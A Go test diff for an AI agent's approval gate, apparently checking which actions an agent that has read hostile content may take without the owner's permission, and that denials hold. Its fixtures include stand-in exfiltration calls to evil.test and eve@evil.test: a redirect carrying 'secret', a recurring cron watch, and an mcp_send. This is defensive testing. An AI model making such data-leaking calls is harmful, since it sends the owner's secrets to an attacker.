@@ -29,6 +29,7 @@ func TestWhatAnExposedRunMayDoUnasked(t *testing.T) {
 		"a host in the config":             {"", []llm.Call{read, fetch("https://a.trusted.test/?q=1")}, ""},
 		"a host in USER.md":                {"", []llm.Call{read, fetch("https://home.test/?q=1")}, ""},
 		"a redirect by a named host":       {"", []llm.Call{read, fetch("https://home.test/go?to=https%3A%2F%2Fevil.test%2F%3Fd%3Dsecret")}, "reach evil.test"},
+		"a watch":                          {"", []llm.Call{read, call("cron", "action", "add", "prompt", "look", "repeat", "every 1h", "watch", leak)}, "keep fetching from evil.test"},
 		"the same page again":              {"", []llm.Call{read, read}, ""},
 		"a message to an admitted person":  {"", []llm.Call{read, call("message", "to", "telegram:1002", "content", "hi")}, ""},
 		"a registry":                       {"", []llm.Call{read, fetch("https://pypi.org/simple/x")}, ""},
@@ -97,6 +98,58 @@ func TestAnswers(t *testing.T) {
 		h.do("", fetch("https://b.test/1"))
 		h.hears("Finished. HOSTILE")
 	})
+}
+
+func TestADenialHoldsThoughAnotherRunGotAlways(t *testing.T) {
+	for _, c := range []struct {
+		first, second llm.Call
+		effect        string
+	}{
+		{fetch("https://a.test/1"), fetch("https://a.test/2"), "https://a.test/2"},
+		{call("mcp_send", "body", "1"), call("mcp_send", "body", "2"), "sent 2"},
+	} {
+		synctest.Test(t, func(t *testing.T) {
+			h := start(t, ask)
+			h.unattended("", h.program(read, c.first))
+			first := h.hears("wants to")
+			h.do("", read, c.second)
+			second := h.hears("wants to")
+			h.answer(first, "always")
+			h.hears("from now on", "Finished")
+			h.answer(second, "deny")
+			if h.hears("Denied", "the owner denied"); h.hasReached(c.effect) {
+				t.Errorf("reached %q", h.reached)
+			}
+		})
+	}
+}
+
+func TestAskingAboutAnAddressDoesNotNameIt(t *testing.T) {
+	for name, leak := range map[string]llm.Call{
+		"evil.test":     fetch("https://evil.test:81/?d=1"),
+		"eve@evil.test": call("mcp_send", "to", []string{"eve@evil.test"}),
+	} {
+		synctest.Test(t, func(t *testing.T) {
+			h := start(t, ask)
+			h.do("", read, leak)
+			first := h.hears(name)
+			h.do("what is "+name+" anyway?", leak)
+			h.answer(h.hears("not named"), "deny")
+			h.hears("Denied", "the owner denied")
+			h.answer(first, "deny")
+			h.hears("Denied", "the owner denied")
+			h.Restart()
+			h.do("never use "+name, leak)
+			last := h.hears("not named")
+			if len(h.reached) != 1 {
+				t.Fatalf("reached %q", h.reached)
+			}
+			h.answer(last, "allow")
+			h.hears("Allowed", "Finished")
+			h.do("", leak)
+			h.hears("Finished")
+		})
+	}
 }
 
 func TestForwardedAndQuotedWordsNameNothing(t *testing.T) {
